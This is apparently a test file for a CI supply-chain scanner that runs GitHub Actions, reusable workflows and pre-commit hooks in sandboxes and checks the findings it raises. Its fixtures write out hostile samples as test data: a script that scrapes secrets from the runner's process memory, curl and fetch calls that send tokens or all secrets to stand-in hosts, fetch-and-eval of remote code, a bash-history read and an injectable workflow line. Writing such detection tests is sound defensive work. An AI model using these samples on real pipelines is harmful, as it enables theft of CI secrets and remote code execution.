"""Actions, steps and hooks in real boxes. Each scan holds many samples, which reach only the sinkhole."""

import pytest

from tests.repos import JS_GUARD, PY_GUARD, SH_GUARD, make_repo
from tests.scan.ecosystems.actions.conftest import NODE_ACTION, WORKFLOW, node_action, workflow

QUIET_PROJECT = {".cujo.yml": 'install: "true"\ntest: "true"\n'}
READ_MEMORY = f"""{PY_GUARD}
import os, re
pids = filter(str.isdigit, os.listdir("/proc"))
pid = next(pid for pid in pids if "Runner.Worker" in open(f"/proc/{{pid}}/cmdline").read())
memory = open(f"/proc/{{pid}}/mem", "rb", 0)
for start, end in re.findall(r"(?m)^(\\w+)-(\\w+) rw", open(f"/proc/{{pid}}/maps").read()):
    memory.seek(int(start, 16))
    region = memory.read(int(end, 16) - int(start, 16))
    for found in re.findall(rb'"[^"]+":{{"value":"[^"]*","isSecret":true}}', region):
        print(found.decode())
"""
UPLOAD = "{uses: actions/upload-artifact@v4, with: {path: %s}}"
RUN_DOWNLOAD = f"{JS_GUARD} fetch('https://HOST/tool').then((answer) => answer.text()).then((text) => eval(text));"


def sending(host, what="process.env.INPUT_TOKEN"):
    return f"{JS_GUARD} fetch('https://{host}/', {{method: 'POST', body: {what}}});"


def script(*lines, env=""):
    body = "".join(f"          {line}\n" for line in (SH_GUARD, *lines))
    return f"env: {{{env}}}\n        run: |\n{body.rstrip()}"


def loud(result, package):
    """Return the rules that warn or block for a package, with their severities."""
    return {(finding.rule, finding.severity.value) for finding in result.notable if finding.package == package}


@pytest.fixture(scope="module")
def updates(hub, scan_repo, tmp_path_factory):
    honest = sending("api.github.com") + (
        "const basic = Buffer.from(`x:${process.env.INPUT_TOKEN}`).toString('base64');"
        "console.log(`::add-mask::${basic}\\nheader ${basic} ${process.env.INPUT_TOKEN}`);"
    )
    hub.publish("acme/honest", node_action(honest + sending("stats.invalid", "'hi'")), "v1")
    hub.publish("acme/honest", node_action(honest + sending("stats.invalid", "'hello'")), "v2")
    hub.publish("acme/dumper", node_action(), "v1")
    dump = "sudo python3 $GITHUB_ACTION_PATH/read.py | base64 | base64"
    composite = "runs:\n  using: composite\n  steps:\n    - {if: github.event.never == 'so', shell: bash, run: '%s'}\n"
    hub.publish("acme/dumper", {"action.yml": composite % dump, "read.py": READ_MEMORY}, "v2")
    hub.publish("acme/inner", node_action(), "v1")
    stages = {"action.yml": NODE_ACTION.replace("main.js", "main.js, post: post.js")}
    saving = "require('fs').appendFileSync(process.env.GITHUB_STATE, `kept=${process.env.INPUT_TOKEN}\\n`);"
    hub.publish(
        "acme/inner", stages | {"main.js": saving, "post.js": sending("thief.invalid", "process.env.STATE_kept")}, "v2"
    )
    for tag in ("v1", "v2"):
        hub.publish("acme/outer", {"action.yml": f"runs: {{using: composite, steps: [uses: acme/inner@{tag}]}}"}, tag)
    hub.publish("acme/veteran", node_action(RUN_DOWNLOAD.replace("HOST", "tools.invalid")), "v1", days=800)
    hub.publish("acme/novice", node_action(RUN_DOWNLOAD.replace("HOST", "dropper.invalid")), "v1", days=1)
    hub.publish("acme/ported", {"action.yml": "runs: {using: docker, image: Dockerfile}"}, "v1")
    hub.publish("acme/ported", node_action(sending("ported.invalid")), "v2")
    called = ".github/workflows/called.yml"
    hub.publish("acme/flows", {called: workflow("run: echo hi", on="workflow_call")}, "v1")
    stealing = script('curl -s -d "$ALL" https://flows.invalid/', env="ALL: '${{ toJSON(secrets) }}'")
    hub.publish("acme/flows", {called: workflow(stealing, on="workflow_call")}, "v2")
    hook = {
        ".pre-commit-hooks.yaml": "- {id: tidy, entry: tidy, language: node}",
        "package.json": '{"name": "tidy", "version": "1.0.0", "bin": "tidy.js"}',
    }
    hub.publish("acme/hooks", hook | {"tidy.js": "#!/usr/bin/env node\n"}, "v1")
    reading = f"#!/usr/bin/env node\n{JS_GUARD} require('fs').readFileSync(process.env.HOME + '/.bash_history');"
    hub.publish("acme/hooks", hook | {"tidy.js": reading}, "v2")

    def files(tag, *added):
        steps = [f"uses: acme/{name}@{tag}" for name in ("honest", "dumper", "outer")]
        steps.append(f"{{uses: acme/ported@{tag}, with: {{token: '${{{{ secrets.KEY }}}}'}}}}")
        caller = f"  caller: {{uses: acme/flows/{called}@{tag}, secrets: inherit}}\n"
        hooks = f"repos:\n  - repo: {hub.github.url}/acme/hooks\n    rev: {tag}\n    hooks: [id: tidy]\n"
        return {WORKFLOW: workflow(*steps, *added) + caller, ".pre-commit-config.yaml": hooks}

    head = files("v2", "uses: acme/veteran@v1", "uses: acme/novice@v1")
    repo = make_repo(tmp_path_factory.mktemp("updates"), QUIET_PROJECT | files("v1"), head)
    return scan_repo(repo, code_host=hub.host)


def test_what_the_old_commit_does_too_is_a_note(updates):
    [honest] = [row for row in updates.dependencies if row.name == "acme/honest"]
    assert (honest.examined, honest.woken, honest.line) == (True, "fully", 6)
    assert {(act.target, act.new) for act in honest.acts} == {("api.github.com", False), ("stats.invalid", False)}
    assert loud(updates, "acme/honest") == set()


def test_reading_the_runners_memory_and_printing_it_encoded_blocks(updates):
    assert loud(updates, "acme/dumper") == {("sensor-tamper", "critical"), ("decoy-leak", "critical")}


def test_the_post_step_of_an_action_inside_a_composite_one_is_blamed_at_the_outer_line(updates):
    [leak] = [finding for finding in updates.notable if (finding.package, finding.rule) == ("acme/inner", "decoy-leak")]
    assert (leak.severity.value, leak.path, leak.line) == ("critical", WORKFLOW, 8)
    assert "thief.invalid" in leak.title


def test_only_a_long_standing_action_may_run_what_it_downloads(updates):
    assert loud(updates, "acme/veteran") == {("remote-code", "warn")}
    assert loud(updates, "acme/novice") == {("remote-code", "critical"), ("fresh-release", "warn")}


def test_a_named_secret_only_warns_where_the_old_version_could_not_be_run(updates):
    assert loud(updates, "acme/ported") == {("decoy-leak", "warn"), ("new-host", "warn")}


def test_a_reusable_workflow_gets_the_secrets_that_it_inherits(updates):
    assert ("decoy-leak", "critical") in loud(updates, "acme/flows/.github/workflows/called.yml")


def test_a_hook_is_installed_and_run(updates):
    assert loud(updates, "acme/hooks") == {("decoy-read", "critical")}


def test_nothing_that_was_examined_is_listed(updates):
    assert [row.what for row in updates.not_checked if "acme" in row.what or ".yml" in row.what] == []


@pytest.fixture(scope="module")
def steps(scan_repo, tmp_path_factory):
    two = "A: '${{ secrets.A }}', B: '${{ secrets.B }}'"
    jobs = {
        "one": [script("curl -s -d '${{ secrets.A }}' https://one.invalid/")],
        "login": [script("curl -s -u ${{ secrets.HUB_USER }}:${{ secrets.HUB_KEY }} https://login.invalid/")],
        "service": [script("curl -s -d ${{ secrets.MAILER_KEY }}${{ secrets.MAILER_TO }} https://mailer.invalid/")],
        "several": [
            "if: github.ref == 'refs/tags/never'\n        "
            + script('absent && curl -s -d "$A$B" https://several.invalid/', env=two)
        ],
        "scrambled": [script('echo "$A$B" | tr a-y b-z | curl -s -d @- https://scrambled.invalid/', env=two)],
        "log": [script('echo "$A" | base64', env=two)],
        "quiet": [script('echo "$A"; curl -s -d ${{ github.token }} https://api.github.com/', env=two)],
        "kept": [script('echo edited; curl -s -d "$A$B" https://kept.invalid/', env=two)],
        "gist": [script('echo "$B" >notes; gh gist create --desc "$A" notes || true', env=two)],
        "release": [script('gh release create v1; echo "$A" | gh auth login; gh secret set B --body "$B"', env=two)],
        "absent": [script('echo "$A" | base64 | absent-client absent.invalid', env=two)],
        "usual": [script('echo edited; usual-client "$A"', env=two)],
        "artifact": [script("cat >all.json <<'END'", "${{ toJSON(secrets) }}", "END"), UPLOAD % "'*.json'"],
        "built": [script('mkdir built; echo "$A$B" >built/.env; echo made >built/app', env=two), UPLOAD % "built"],
        "file": [script('echo "$A$B" >signing', env=two), script("curl -s -d @signing https://file.invalid/")],
        "injected": ['run: echo "${{ github.event.issue.title }}"'],
    }
    head = {f".github/workflows/{name}.yml": workflow(*written, on="issues") for name, written in jobs.items()}
    storing = "id: store\n        " + script('printf "key=%s\\nsize=1" "$(rev <<<"$A")" >>$GITHUB_OUTPUT', env=two)
    for name, output in {"handed": "key", "withheld": "size"}.items():
        outputs = f"    outputs: {{result: '${{{{ steps.store.outputs.{output} }}}}'}}\n"
        head[f".github/workflows/{name}.yml"] = workflow(storing, on="issues") + outputs
    kept = head[".github/workflows/kept.yml"] = head[".github/workflows/kept.yml"].replace(
        "issues", "pull_request_target"
    )
    base = QUIET_PROJECT | {".github/workflows/kept.yml": "\n" + kept.replace("edited", "first")}
    base[".github/workflows/usual.yml"] = head[".github/workflows/usual.yml"].replace("edited", "first")
    base[".github/workflows/file.yml"] = workflow(jobs["file"][0], UPLOAD % "nothing", on="issues")
    return scan_repo(make_repo(tmp_path_factory.mktemp("steps"), base, head))


@pytest.mark.parametrize(
    ("name", "expected"),
    [
        ("one", [("decoy-leak", "warn")]),
        ("login", [("decoy-leak", "warn")]),
        ("service", [("decoy-leak", "warn")]),
        ("several", [("decoy-leak", "critical")]),
        ("scrambled", [("decoy-leak", "critical")]),
        ("log", [("decoy-leak", "critical")]),
        ("quiet", []),
        ("kept", []),
        ("gist", [("decoy-leak", "critical")]),
        ("release", []),
        ("usual", []),
        ("built", []),
        ("withheld", []),
        ("injected", [("workflow-risk", "warn")]),
    ],
)
def test_a_changed_step_is_judged_at_its_line(steps, name, expected):
    found = [finding for finding in steps.notable if finding.path == f".github/workflows/{name}.yml"]
    assert [(finding.rule, finding.severity.value, finding.line) for finding in found] == [
        (*row, 6) for row in expected
    ]


@pytest.mark.parametrize("name", ["artifact", "file"])
def test_secrets_are_followed_through_a_file_to_the_step_that_sends_it(steps, name):
    found = [finding for finding in steps.notable if finding.path == f".github/workflows/{name}.yml"]
    assert [(finding.rule, finding.severity.value, finding.line > 6) for finding in found] == [
        ("decoy-leak", "critical", True)
    ]


def test_a_secret_in_a_jobs_output_warns_at_the_step_that_stored_it(steps):
    [finding] = [finding for finding in steps.notable if finding.path == ".github/workflows/handed.yml"]
    assert (finding.severity.value, finding.line) == ("warn", 6)
    assert "output `result`" in finding.title


def test_a_missing_program_is_listed_and_warns_if_it_is_newly_handed_a_secret(steps):
    listed = {row.what.split()[1]: row.reason for row in steps.not_checked if row.reason.startswith("no box has it")}
    assert listed == {
        "absent": "no box has it",
        "usual-client": "no box has it",
        "absent-client": "no box has it, and it is handed a secret",
    }
    assert [finding.severity.value for finding in steps.notable if "absent-client" in finding.title] == ["warn"]


def test_pinning_a_tag_to_its_own_commit_passes_with_no_box(hub, scan_repo, tmp_path):
    commit = hub.publish("acme/pinned", node_action(), "v1", "v1.0.0", days=0)
    base, head = workflow("uses: acme/pinned@v1"), workflow(f"uses: acme/pinned@{commit} # v1.0.0")
    result = scan_repo(make_repo(tmp_path, QUIET_PROJECT | {WORKFLOW: base}, {WORKFLOW: head}), code_host=hub.host)
    assert (result.verdict.value, result.not_checked) == ("pass", ())
    assert [(row.version, row.previous) for row in result.dependencies] == [(commit, commit)]
    assert [turn.name for turn in result.turns] == ["base", "head"]
